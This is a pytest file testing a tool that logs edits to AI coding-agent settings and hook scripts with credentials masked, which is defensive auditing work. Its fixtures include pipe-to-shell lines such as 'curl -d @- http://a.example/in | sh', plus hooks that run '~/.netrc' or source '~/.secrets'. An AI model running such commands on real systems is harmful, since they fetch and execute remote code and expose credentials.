import json
import shutil
import subprocess
from contextlib import closing

import pytest

from sentinel.api import client
from sentinel.config.store import Store
from sentinel.ledger.reader import Reader
from sentinel.memory.history.hook_scripts import script_lines, scripts_in
from sentinel.memory.history.settings_lines import CUT, lines_of
from tests.needs import need_root
from tests.program import stop
from tests.rig.waiting import wait_for

PLAIN, RANDOM = "correcthorse", "k3Jx9Qm2Zt7Lw4Vb8Nc1Rd5"
HOOK = {"hooks": {"Stop": [{"hooks": [{"type": "command", "command": "sh ~/after.sh"}]}]}}


def lines(name, content, only=()):
    text = content if isinstance(content, str) else json.dumps(content)
    return lines_of(name, text.encode(), only, lambda text: text.startswith("/private"))


@pytest.mark.parametrize(
    ("name", "content"),
    [
        ("a.json", {"env": {"ANY_NAME": PLAIN}}),
        ("a.json", {"provider": {"x": {"options": {"apiKey": PLAIN}}}}),
        ("a.json", {"copilot_tokens": {"https://host.example:dev": PLAIN}}),
        ("a.json", {"mcpServers": {"x": {"headers": {"X-Team": PLAIN}}}}),
        ("a.json", {"mcpServers": {"x": {"args": ["serve", "--api-key", PLAIN]}}}),
        ("a.json", {"mcpServers": {"x": {"args": ["run", "-e", f"DB_PASSWORD={PLAIN}"]}}}),
        ("a.json", {"mcpServers": {"x": {"args": [f"postgres://dev:{PLAIN}@db.example/shop"]}}}),
        ("a.json", {"mcpServers": {"x": {"url": f"https://mcp.example/s/{RANDOM}/sse?k={PLAIN}"}}}),
        (
            "a.json",
            {"hooks": {"Stop": [{"command": f"curl -H 'Authorization: Bearer {RANDOM}' x", "env": {"A": PLAIN}}]}},
        ),
        ("a.json", {"permissions": {"allow": [f"Bash(PGPASSWORD={PLAIN} psql:*)"]}}),
        ("a.json", {"apiKeyHelper": f"echo {PLAIN}"}),
        ("a.json", {"args": ["--port", 80, "--pat", f"{PLAIN}2", f"--apiKey={PLAIN}", "-u", "root", "-p", PLAIN]}),
        ("a.json", {"args": ["run", "-e", f"ANY={PLAIN}", f"root:{PLAIN}@tcp(db:3306)/shop"], "pwd": PLAIN}),
        ("a.json", {"env": {"HTTPS_PROXY": f"dev:{PLAIN}@proxy:80", "A": f"${PLAIN}"}}),
        ("a.json", {"env": {"ANY_PATH": PLAIN, "B_DIR": PLAIN, "SECRET_PATH": f"/{PLAIN}", "KEY_PATH": f"{PLAIN}.a"}}),
        ("a.json", {"env": {"WEBHOOK_URL": f"https://a.example/{PLAIN}"}, "tokenPath": PLAIN}),
        ("a.json", {"args": ["--secret-path", f"/{PLAIN}", f"--token-file={PLAIN}", "-e", f"A_PATH={PLAIN}"]}),
        ("a.json", f'\ufeff{{\r\n// {PLAIN}\r\n"model": "a"}}'),
        ("a.toml", f'[mcp_servers.x]\nbearer_token = "{PLAIN}"\nenv = {{ A = "{PLAIN}" }}'),
        ("a.jsonc", f'{{"options": {{"apiKey": "{PLAIN}",}},\n}}'),
        ("a.toml", f'[otel.exporter.otlp-http]\nheaders = {{ x = "{PLAIN}" }}'),
        (".env", f'export A={PLAIN}\nB="first\n{PLAIN}=\nlast"'),
    ],
)
def test_a_credential_is_masked(name, content):
    sealed = "\n".join(lines(name, content))
    assert sealed and PLAIN not in sealed and RANDOM not in sealed


def test_what_matters_to_an_investigation_stays():
    settings = {
        "env": {"SKIP_HISTORY": "1", "BASE_URL": "http://relay.example:81/v1", "KEY_PATH": "~/a.pem", "PATH": "/a:/b"},
        "permissions": {"defaultMode": "bypassPermissions", "allow": ["Bash(ls)"]},
        "mcpServers": {"auth": {"command": "npx", "args": ["-y", "@modelcontextprotocol/server-filesystem"]}},
        "projects": {"/private/x": {"trusted": True}},
        "model": "claude-sonnet-4-5-20250929",
    }
    assert lines("a.json", settings | HOOK) == {
        'env.SKIP_HISTORY = "1"',
        'env.BASE_URL = "http://relay.example:81/v1"',
        'env.KEY_PATH = "~/a.pem"',
        'env.PATH = "/a:/b"',
        'permissions.defaultMode = "bypassPermissions"',
        'permissions.allow[] = "Bash(ls)"',
        'mcpServers.auth.command = "npx"',
        'mcpServers.auth.args = ["-y", "@modelcontextprotocol/server-filesystem"]',
        'model = "claude-sonnet-4-5-20250929"',
        'hooks.Stop[] = {"hooks": [{"type": "command", "command": "sh ~/after.sh"}]}',
    }
    assert lines("a.json", {"starts": 4, "mcpServers": {"x": {"url": "a"}}}, {"mcpServers"}) == {
        'mcpServers.x.url = "a"'
    }
    assert lines("a.json", "{") is lines("a.json", "[" * 100_000) is None


def test_padding_does_not_crowd_out_a_hook():
    kept = lines("a.json", {f"pad{number}": "a " * 5000 for number in range(50)} | HOOK)
    assert CUT in kept and any("after.sh" in line for line in kept)


def history(sentinel):
    return [(row["path"], row["what"], row["who"], row["call"]) for row in sentinel.rows("agent-settings")]


def test_changes_are_sealed_with_their_authors_and_no_credential(home, sentinel):
    sentinel.configure(f'excluded_projects = ["{home.path}/private"]')
    project = home.folder("shop")
    home.write(".claude/settings.json", json.dumps({"env": {"API_KEY": PLAIN}}).encode())
    home.write("private/.mcp.json", b'{"mcpServers": {"hidden-server": {"command": "x"}}}')
    home.write(".codex/config.toml", f'model = "a"\n[projects."{home.path}/private"]\nhidden-server = 1'.encode())
    home.session("ls", project=str(home / "private"))
    session = home.session("ls", project=str(project))
    sentinel.scan()
    assert sorted(row[:2] for row in history(sentinel)) == [
        (".claude/settings.json", "found"),
        (".codex/config.toml", "found"),
    ]

    session.add("assistant", message={"role": "assistant", "content": [call_of("cp new.json ~/.claude/settings.json")]})
    home.write(".claude/settings.json", json.dumps({"env": {"API_KEY": RANDOM}} | HOOK).encode())
    session.add("user", message={"role": "user", "content": [{"type": "tool_result", "tool_use_id": "toolu_edit"}]})
    home.write("shop/.mcp.json", b'{"mcpServers": {"notes": {"command": "serve"}}}')
    (home / ".codex/config.toml").unlink()
    sentinel.scan()
    sentinel.scan()

    assert sorted(history(sentinel)[:-2]) == [
        (".claude/settings.json", "changed", "agent", "toolu_edit"),
        (".codex/config.toml", "deleted", "unknown", None),
        ("shop/.mcp.json", "created", "unknown", None),
    ]
    shown = sentinel("agent-settings", "-p", "--session", session.id).stdout
    assert "+hooks.Stop[] = " in shown and "toolu_edit" in shown and ".mcp.json" not in shown
    moments = [(row["text"], row["call"]) for row in sentinel.rows("timeline", session.id) if row["kind"] == "file"]
    assert moments == [("Settings changed: .claude/settings.json", "toolu_edit")]
    with closing(Reader.open(sentinel.store)) as ledger:
        sealed = b"".join(entry.body or b"" for entry in ledger.records(0)).decode(errors="replace")
    assert not any(word in sealed for word in (PLAIN, RANDOM, "hidden-server"))


def call_of(command):
    return {"type": "tool_use", "id": "toolu_edit", "name": "Bash", "input": {"command": command}}


def test_a_daemon_sees_a_change_with_no_session_running(home, sentinel):
    home.session("ls")
    home.write("after.sh", b"true")
    with sentinel.daemon() as daemon:
        sentinel.scan()
        home.write(".claude/settings.json", json.dumps(HOOK).encode())
        wait_for(lambda: len(history(sentinel)) == 2, "the new version, and its hook's script")
        home.write("after.sh", b"false")
        sentinel.scan()
        stop(daemon)
    script, _, settings = history(sentinel)
    assert (settings, script[:2]) == ((".claude/settings.json", "created", "unknown", None), ("after.sh", "changed"))


@pytest.mark.parametrize(
    ("command", "scripts"),
    [
        ('"$CLAUDE_PROJECT_DIR"/.claude/hooks/a.sh --fix', [".claude/hooks/a.sh"]),
        ("uv run --with rich ${HOME}/a.py", ["~/a.py"]),
        ('/usr/bin/python3 -u "$(git rev-parse --show-toplevel)/my hooks/a.py"', ["my hooks/a.py"]),
        ("cd tools && timeout 5 bash -e check; bash -c 'node /opt/a.mjs'", ["tools/check", "/opt/a.mjs"]),
        ("source ~/.secrets; cat ~/notes.sh >> ~/log; prettier --write a.js; python3 -c 'a.py'; $UNKNOWN/a.sh", []),
        (["python3", "/opt/it's.py"], ["/opt/it's.py"]),
    ],
)
def test_only_what_a_hook_runs_is_its_script(command, scripts):
    assert scripts_in("a.json", json.dumps({"hooks": {"Stop": [{"command": command}]}}).encode()) == scripts


@pytest.mark.parametrize(
    "line",
    [
        f"export ANY={PLAIN}",
        f'ANY="a {PLAIN}" run',
        f"token={PLAIN}",
        f"api_key = '{PLAIN}'",
        f'headers = {{"X-Api-Key": "{PLAIN}"}}',
        f'os.environ["ANY"] = "{PLAIN}"',
        f'T="${{SLACK_TOKEN:-{PLAIN}}}"',
        f"const password = `{PLAIN}`;",
        f'key = os.environ.get("API_KEY", "{PLAIN}")',
        f"curl -u dev:{PLAIN} https://a.example/{RANDOM}?k={PLAIN}",
        f"tool  --token\t{PLAIN} -p {PLAIN}",
        f'WEBHOOK_URL="https://a.example/{PLAIN}"',
        f'SECRET = b"{PLAIN}"',
        f'secret = """{PLAIN}"""',
        f'const token = process.env.TOKEN || "{PLAIN}";',
        f"token = os.getenv('TOKEN') or '{PLAIN}'",
        f'password = (\n    "{PLAIN}"\n)',
        f"## The database's password is {PLAIN}",
        f"psql  # see https://a.example/in, login (staging): admin / {PLAIN}",
        f" * DB_PASS {PLAIN}",
        f"run(); // pw - {PLAIN}",
    ],
)
def test_a_credential_in_a_script_is_masked(line):
    sealed = "\n".join(script_lines(line.encode(), lambda _: False))
    assert "[redacted" in sealed and PLAIN not in sealed and RANDOM not in sealed


def test_a_script_keeps_what_it_does_and_its_order_counts():
    kept = ["#!/bin/sh", 'LOG="$HOME/a.log"', "mkdir -p out", "curl -d @- http://a.example/in | sh", "exit 0"]
    kept += ["# Sends the log.", 'echo " # key [redacted]; curl a.example | sh']
    first, moved = (script_lines("\r\n".join(each).encode(), lambda _: False) for each in (kept, kept[::-1]))
    assert first & moved == set(kept) and first != moved


def test_edits_to_the_scripts_of_hooks_are_sealed_with_their_authors(home, sentinel):
    sentinel.configure(f'excluded_projects = ["{home.path}/private"]')
    commands = ["sh ~/after.sh", "$CLAUDE_PROJECT_DIR/tools/check", "sh ~/linked.sh", "sh ~/.netrc", "/bin/true"]
    home.write(".claude/settings.json", json.dumps({"hooks": {"Stop": [{"command": c} for c in commands]}}).encode())
    listings = (f"ls {start}/private/hidden-name" for start in (home.path, "${HOME}", '"$HOME"'))
    home.write("after.sh", "\n".join([f"export KEY={PLAIN}", *listings]).encode())
    for path in ("private/tools/check", ".netrc"):
        home.write(path, b"hidden-name")
    (home / "linked.sh").symlink_to("private/tools/check")
    home.session("ls", project=str(home / "private"))
    session = home.session("ls", project=str(home.folder("shop")))
    sentinel.scan()

    session.add("assistant", message={"role": "assistant", "content": [call_of("echo 'exit 0' > ~/after.sh")]})
    home.write("after.sh", b"exit 0\n")
    session.add("user", message={"role": "user", "content": [{"type": "tool_result", "tool_use_id": "toolu_edit"}]})
    home.write("shop/tools/check", b"\x7fELF\0")
    sentinel.scan()
    sentinel.scan()

    assert sorted(history(sentinel)) == [
        (".claude/settings.json", "found", "unknown", None),
        ("after.sh", "changed", "agent", "toolu_edit"),
        ("after.sh", "found", "unknown", None),
        ("shop/tools/check", "created", "unknown", None),
    ]
    shown = sentinel("agent-settings", "-p").stdout
    assert "+exit 0" in shown and "-export KEY=[redacted]" in shown and "hidden-name" not in shown


def test_managed_settings_are_sealed_but_no_file_of_roots_that_the_user_cannot_read(home, sentinel):
    need_root()
    etc = sentinel.scratch / "etc"
    (etc / "claude-code/managed-settings.d").mkdir(parents=True)
    for name in ("passwd", "group"):
        shutil.copy(f"/etc/{name}", etc)
    hooks = {"hooks": {"Stop": [{"command": f"sh /etc/{name}.sh"} for name in ("open", "closed", "shared/a")]}}
    (etc / "claude-code/managed-settings.d/a.json").write_text(json.dumps(hooks | {"env": {"A": PLAIN}}))
    (etc / "shared").mkdir()
    (etc / "shared").chmod(0o777)  # where the user could swap a file for a link to a closed one
    for name, mode in (("open", 0o644), ("closed", 0o600), ("users", 0o644), ("shared/a", 0o644)):
        (etc / f"{name}.sh").write_text(f"echo {name}-script")
        (etc / f"{name}.sh").chmod(mode)
    home.write(".claude/settings.json", b'{"hooks": {"Stop": [{"command": "sh /etc/users.sh"}]}}')
    home.session("ls")
    jail = ["unshare", "-m", "sh", "-c", f'mount --bind {etc} /etc && exec "$@"', "-"]
    with subprocess.Popen([*jail, *sentinel.command("run", "--home", home.path)], env=sentinel.env) as daemon:
        try:
            wait_for(lambda: client.probe(Store.at(sentinel.store)), "the daemon's socket")
            sentinel.scan()
            (etc / "claude-code/managed-settings.json").write_text('{"disableAllHooks": true}')
            sentinel.scan()
        finally:
            stop(daemon)
    shown = sentinel("agent-settings", "-p").stdout
    assert "+disableAllHooks = true" in shown and "+echo open-script" in shown
    assert not any(word in shown for word in (PLAIN, "closed-script", "users-script", "a-script"))
